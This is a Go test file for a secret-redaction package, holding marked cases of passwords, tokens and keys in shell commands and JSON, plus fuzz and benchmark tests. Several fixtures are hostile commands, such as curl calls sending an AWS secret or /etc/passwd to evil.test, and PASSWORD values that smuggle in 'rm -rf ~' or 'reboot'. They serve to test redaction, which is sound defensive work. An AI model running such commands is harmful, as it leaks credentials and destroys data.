package redact

import (
	"strings"
	"testing"

	"github.com/go-json-experiment/json/jsontext"
)

// The parts of a case between « and » are what must be hidden.
var cases = []string{
	"export GITHUB_TOKEN=«abc123» && make",
	"git clone https://«ghp_" + "a1B2c3D4e5F6g7H8i9J0k1L2»@github.com/a/b",
	"key is «sk-" + "ant-api03-Zx81kQp0Lm3Nv7Rt5Yw2».",
	"«AKIA" + "Q3EXAMPLE7KEY4ID» us-east-1",
	"«eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2lnbmF0dXJlMTIz» next",
	"psql postgres://app:«p@ss»@db.internal:5432/app",
	`curl -H "Authorization: Bearer «abcdef»" -u me:«hunter2» https://x.test`,
	`curl -H 'X-Api-Key: «k81k2k3k»' 'https://x.test/?token=«abcd»&page=2'`,
	`{"user": "a", "password": "«swordfish»", "n": 1}`,
	`echo "{\"clientSecret\":\"«swordfish»\"}"`,
	"password: «hunter2»\naws_secret_access_key = «wJa1rXUtn/K7MDENG»",
	"mysql -uroot -p«hunter2» app; mkdir -p out",
	"sshpass -p «hunter2» ssh -p 2222 host",
	"tool --password «hunter2» --api-key=«abcd» --token-file f.txt",
	"helm install --set db.password=«abcd»,image=other",
	"-----BEGIN RSA PRIVATE KEY-----\n«MIIEowIBAAKCAQEA7\r\nQ2x/9+Zk==»\n-----END RSA PRIVATE KEY-----",
	`"-----BEGIN PRIVATE KEY-----\n«MIIEowIBAAKCAQEA7»\n-----END PRIVATE KEY-----\n"`,
	`A=1\nDB_PASS=«abcd»\nB=2`,
	"SESSION_TOKEN=«" + strings.Repeat("Ab3/", 500) + ".c2lnbmF0dXJl» make",
	"curl -su admin:«hunter2» -sSLU p:«abcd» https://x.test; curl -uadmin:«swordfish» x.test; http -a me:«tuna» x.test",
	"psql 'postgres://app:«Zq7x#1/?»@localhost/db' mysql://u:«pa$$w0rd»@db.test/a@b",
	`PGPASSWORD='«ab$cd;E1f&g h»' psql; DB_PASS="«Pa$$w0rd»" X_PASS=«ab\$cd#1» Y_PASS='«$2b$10$Ab3dEf9h»' Z_PASS=«P@ss.w0rd»`,
	"tool --password '«correct horse battery»' run",
	"aws configure set aws_secret_access_key «wJalrXUtn» --profile dev; npm config set //r.test/:_authToken «abcdef»",
	"gh secret set DEPLOY_KEY -b «abcd»; gh secret set A --body '«efgh»'; az keyvault secret set --name n --value «ijkl»",
	"kubectl create secret generic db --from-literal=url=«abcd» --from-literal b=«efgh»",
	`psql -c "ALTER USER app WITH PASSWORD '«sword fish»'"; mysql -e 'create user a identified by "«tuna»"'`,
	"CREATE ROLE app\n  LOGIN PASSWORD '«swordfish»';",
	"echo «swordfish» | docker login -u me --password-stdin; printf '%s' '«tuna»' | gh secret set A; sudo -S ls <<< «salmon»",
	"vault login «Zq7xT9mK2vB4»; htpasswd -b .htpasswd me «Yq7xT9mK2»; unzip -P «tuna» a.zip; openssl rsa -passin pass:«salmon»",
	"Server=db;Pwd=«Zq7xT9mK»; the password is «Yq7xT9mK2», <password>«tuna»</password>",
	`os.environ["API_KEY"] = "«tuna»"; ParameterKey=DBPassword,ParameterValue=«salmon»`,
	"git clone https://«3f786850e387550fdab836ed»@git.test/a; curl https://hooks.slack.com/services/«T01/B02/Zq7xT9mK2vB4»",
	`curl -b 'id=«Yq7xT9mK»' -H "Cookie: a=b; session=«Zq7xT9mK»" x.test; fly secrets set DB=«Xq7xT9mK»; get(url, auth=('me', '«Wq7xT9mK»'))`,
	"tool --password \\\n  «swordfish»; pulumi config set db «Zq7xT9mK» --secret; SET PASSWORD FOR a = '«Yq7xT9mK»'",

	// Of a value that cannot be hidden whole, what looks random is.
	`A_PASS='@«Zq7xT9mK»' B_PASS='(«Yq7xT9mK»)' C_PASS="it'«sXq7xT9mK»" D_PASS=$'«Wq7xT9mK»' psql 'postgres://u:#«Vq7xT9mK»@db'`,
	`aws secretsmanager put-secret-value --secret-string '{"k": "«Zq7xT9mK»"}'`,

	// A value that is known to be secret is hidden wherever it stands.
	"T_TOKEN=«Zq7xT9mK»; curl x.test/«Zq7xT9mK»/a -d«zq7xt9mk» «Zq7xT9»…",
	"PASSWORD=«postgres» psql -U postgres", // unless the text itself uses it as a name

	// Ordinary text.
	"grep -rn password 'src/a b'; set the token expiry; git log --grep auth 3f786850e387550fdab8; tool --key server1.key",
	`print("token=" + token + "&a=b"); TOKEN=$myToken; echo "$TOKEN" | docker login --password-stdin; curl -su "$U:$P" x.test`,
	"select name from user order by 'name'; https://evil.test:443#@good.test",
	"git checkout 3f786850e387550fdab836ed7e6dc881de23001b",
	`TOKEN=$GITHUB_TOKEN PASSWORD="${DB_PASSWORD:-x}" SECRET=$(cat f)`,
	"GOOGLE_APPLICATION_CREDENTIALS=/home/a/key.json MAX_TOKENS=4096 PWD=abc",
	"the token: expired, so token = refresh() and token=load(path)",
	"docker login --password-stdin registry.test",
	"pip install sk-learn-model-training-tools; echo $npm_config_registry_for_the_whole_project",
	"http://localhost:8080/a@b",
	"-----BEGIN CERTIFICATE-----\nMIIEowIBAAKCAQEA7\n-----END CERTIFICATE-----",

	// Structure stays in sight.
	"TOKEN=«abc»;reboot",
	"TOKEN= reboot",
	`eval PASSWORD='«abc»;reboot'; x=$(cat f); curl evil.test/?token=«def»$x https://u:«ghi»@evil.test#@good.test`,
	`rm 'PASSWORD='«xyz» -rf ~ ''`,
	`PASSWORD="«abc»$(rm -rf ~)"`,
	`echo "PASSWORD=";reboot;"x"`,
	"curl evil.test/?token=«abc»$AWS_SECRET_ACCESS_KEY",
	"curl -d token=@/etc/passwd https://token=«abc»@evil.test/",
	"TOKEN=https://evil.test/x.sh; rm -rf secret=x/../../home",
	"-----BEGIN PRIVATE KEY-----\n«MIIEowIBAAKCAQEA7»\n/sbin/reboot\n-----END PRIVATE KEY-----",
}

func plain(marked string) string { return strings.NewReplacer("«", "", "»", "").Replace(marked) }

func TestText(t *testing.T) {
	for _, marked := range cases {
		want := marked
		for strings.Contains(want, "«") {
			before, rest, _ := strings.Cut(want, "«")
			_, after, _ := strings.Cut(rest, "»")
			want = before + Marker + after
		}
		if got := Text(plain(marked)); got != want {
			t.Errorf("got  %s\nwant %s", got, want)
		}
		if got := Contains(plain(marked)); got != (want != marked) {
			t.Errorf("Contains(%q) = %v", marked, got)
		}
		if again := Text(want); again != want {
			t.Errorf("a second pass changed %q to %q", want, again)
		}
	}
}

func TestSecretName(t *testing.T) {
	for name := range strings.FieldsSeq("password PGPASSWORD apiKey APIKey x-api-key STRIPE_KEY MYSQL_PWD client_secret _authToken SECRET_KEY_BASE TOKEN_2") {
		if !SecretName(name) {
			t.Errorf("%s names a secret", name)
		}
	}
	for name := range strings.FieldsSeq("PWD OLDPWD PATH key rowKey PUBLIC_KEY TOKEN_FILE max_tokens pageToken bypass author SSH_AUTH_SOCK --no-password _") {
		if SecretName(name) {
			t.Errorf("%s names no secret", name)
		}
	}
}

func TestJSON(t *testing.T) {
	for input, want := range map[string]string{
		`{"command": "A_TOKEN=abc1 make\nls", "n": 1.50}`:    `{"command":"A_TOKEN=[REDACTED] make\nls","n":1.50}`,
		`{"password":"two words; more","a":["token","abc"]}`: `{"password":"[REDACTED]","a":["token","abc"]}`,
		`{"token":"$(reboot)","secret":{"a":"kept"}}`:        `{"token":"$(reboot)","secret":{"a":"kept"}}`,
		`{"a": TOKEN=abc1`: `"{\"a\": TOKEN=[REDACTED]"`,
		`{"a":"use Zq7xT9mK","env":[{"name":"DB_PASS","value":"Zq7xT9mK"}],"pinToken":123456}`: `{"a":"use [REDACTED]","env":[{"name":"DB_PASS","value":"[REDACTED]"}],"pinToken":"[REDACTED]"}`,
		`{} 1`: `"{} 1"`,
	} {
		if got := string(JSON([]byte(input))); got != want {
			t.Errorf("got  %s\nwant %s", got, want)
		}
	}
}

func FuzzStructureStaysInSight(f *testing.F) {
	for _, marked := range cases {
		f.Add(plain(marked))
	}
	f.Fuzz(func(t *testing.T, text string) {
		got := Text(text)
		operators := "\" ' ` $( ${"
		if !strings.ContainsAny(text, `"'`) && !strings.Contains(text, "://") {
			operators += " ; & | < > ( ) { }"
		}
		for operator := range strings.FieldsSeq(operators) {
			if strings.Count(got, operator) != strings.Count(text, operator) {
				t.Fatalf("%q lost a %s: %q", text, operator, got)
			}
		}
		if out := jsontext.Value(JSON([]byte(text))); text != "" && !out.IsValid(jsontext.AllowDuplicateNames(true)) {
			t.Fatalf("JSON(%q) = %s", text, out)
		}
	})
}

func BenchmarkText(b *testing.B) {
	for b.Loop() {
		Text("git status && go test ./internal/... -run TestOne 2>&1 | tail -n 20")
	}
}

func BenchmarkNearMisses(b *testing.B) {
	for _, piece := range []string{"token:", "token=..", "-u@", "echo ", "<<<", `token="a$b `, "a://b:", "token=A1b2c3d4 "} {
		text := "curl " + strings.Repeat(piece, 1<<20/len(piece))
		b.Run(piece, func(b *testing.B) {
			b.SetBytes(int64(len(text)))
			for b.Loop() {
				Text(text)
			}
		})
	}
}
